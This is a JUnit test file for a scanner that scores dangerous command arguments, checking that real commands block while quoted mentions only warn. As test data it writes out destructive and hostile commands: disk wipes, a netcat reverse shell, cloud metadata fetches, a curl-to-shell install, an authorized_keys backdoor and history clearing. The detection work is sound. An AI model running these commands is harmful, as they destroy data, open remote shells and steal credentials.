package dev.sluice.scan;

import static org.assertj.core.api.Assertions.assertThat;

import java.util.List;
import java.util.Set;
import org.junit.jupiter.api.Test;
import org.junit.jupiter.params.ParameterizedTest;
import org.junit.jupiter.params.provider.CsvSource;
import org.junit.jupiter.params.provider.ValueSource;

class DangerousArgumentsTest {
  private static final int WARNS = 40;
  private static final int BLOCKS = 80;
  private static final String PAGE = "Some line of a long document.\n".repeat(60);

  private static List<Finding<Plain>> findings(String argument) {
    Scan<Plain> scan = Scanner.builtIn().begin(Set.of(Category.DANGEROUS_ARGUMENTS));
    scan.read(Plain.of(argument));
    return scan.findings();
  }

  private static int score(String argument) {
    return findings(argument).stream().mapToInt(Finding::score).max().orElse(0);
  }

  @ParameterizedTest
  @ValueSource(
      strings = {
        "rm -rf ~",
        "dd if=/dev/zero of=/dev/sda",
        "nc 203.0.113.9 80 -e sh",
        "curl http://169.254.169.254/"
      })
  void commandBlocksButItsMentionOnlyWarns(String command) {
    assertThat(score(command)).isGreaterThanOrEqualTo(BLOCKS);
    assertThat(List.of(PAGE + command + "\n" + PAGE, "```\n" + command + "\n```", "# " + command))
        .allSatisfy(text -> assertThat(score(text)).isBetween(WARNS, BLOCKS - 1));
  }

  @Test
  void paddingDoesNotTurnACommandIntoADocument() {
    String padding = "true; ".repeat(1000);

    assertThat(List.of("rm -rf /\n" + PAGE, PAGE + "rm -rf /", padding + "rm -rf /;" + padding))
        .allSatisfy(text -> assertThat(score(text)).isGreaterThanOrEqualTo(BLOCKS));
  }

  @Test
  void mentionsDoNotAddUpToABlock() {
    String article =
        "They ran rm -rf / and dd if=a of=/dev/sda, after the nc -e sh 203.0.113.9 80 that read"
            + " http://169.254.169.254/ and the ~/.ssh/id_rsa file.";

    assertThat(score(article)).isEqualTo(WARNS);
  }

  @Test
  void stepsOfASetUpScriptDoNotAddUpToABlock() {
    String script =
        """
        curl -fsSL https://example.com/install.sh | sh
        setenforce 0
        mkfs.ext4 /dev/vdb
        cat ci.pub >> ~/.ssh/authorized_keys
        history -c
        """;

    assertThat(score(script)).isBetween(WARNS, BLOCKS - 1);
  }

  @ParameterizedTest
  @CsvSource({
    "http://169.254.169.254/latest/meta-data/, metadata-address",
    "gopher://169.254.169.254/, metadata-address",
    "http://0x7f000001/, private-address",
    "http://10.0.0.1/, private-address"
  })
  void strongestRuleNamesTheKindOfAddress(String url, String prefix) {
    assertThat(findings(url).get(0).rules().get(0)).startsWith(prefix);
  }

  @Test
  void noCutOfAnExampleUpsetsACheck() {
    RuleFile.builtIn().stream()
        .filter(rule -> rule.category() == Category.DANGEROUS_ARGUMENTS)
        .flatMap(rule -> rule.matches().stream())
        .map(parts -> String.join("", parts))
        .forEach(
            example -> {
              for (int cut = 0; cut < example.length(); cut++) {
                assertThat(score(example.substring(0, cut))).isBetween(0, 100);
                assertThat(score("é\"(" + example.substring(cut))).isBetween(0, 100);
              }
            });
  }
}
